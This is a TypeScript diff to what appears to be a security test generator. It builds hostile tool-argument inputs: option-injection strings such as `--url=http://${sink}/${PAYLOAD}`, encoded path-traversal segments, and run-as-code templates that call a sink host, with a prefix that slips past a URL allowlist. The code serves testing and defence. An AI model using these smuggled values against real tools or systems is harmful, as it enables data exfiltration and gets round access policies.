@@ -51,6 +51,14 @@ const OUT_OF_PREFIX: Row[] = [
   ["joined-encoded-dots", "encoded dot segments", `${"%2e%2e/".repeat(8)}outside/${PAYLOAD}`],
 ];
 
+/** A program that gets the text as several words takes one that starts with a dash for an option. Most refuse any that they lack. */
+const asOptions = (sink: string): Row[] => [
+  ...["base-url", "url", "endpoint-url", "server", "host", "proxy"].map(
+    (name): Row => [`option-${name}`, `the option --${name}`, `x --${name} http://${sink}/${PAYLOAD}`],
+  ),
+  ["option-joined", "an option as the whole text", `--url=http://${sink}/${PAYLOAD}`],
+];
+
 export function asCode(sink: string): Row[] {
   const url = `http://${sink}/${PAYLOAD}`;
   const command = `{{callSink}} ${sink}/${PAYLOAD}`;
@@ -110,12 +118,13 @@ export function parsedAgain(policy: Policy, survey: Survey, channel: WayOut, amo
       mayFail: true,
     });
     const code = isHarmless && isFreeToFill(argument, survey) && argument.holds !== "recipient" ? asCode(sink) : [];
+    const options = code.length > 0 && isGiven(argument) && argument.holds === "text" ? asOptions(sink) : [];
     const isOpen = openArguments(policy, tool, survey).some(({ path }) => path[0] === argument.path[0]);
     // A URL has to get past the allowlist first.
     const start = argument.holds === "url" ? `${allowed.base}/?q=` : "";
     const [joins, codes] = [
       joined(argument).map((row) => attempt("joined-url", "", row)),
-      code.map((row) => attempt(isOpen ? "runs-programs" : "run-as-code", start, row)),
+      [...code, ...options].map((row) => attempt(isOpen ? "runs-programs" : "run-as-code", start, row)),
     ];
     // In turns, so that a small share has some of each.
     return Array.from({ length: Math.max(joins.length, codes.length) }, (_, at) => [joins[at], codes[at]])
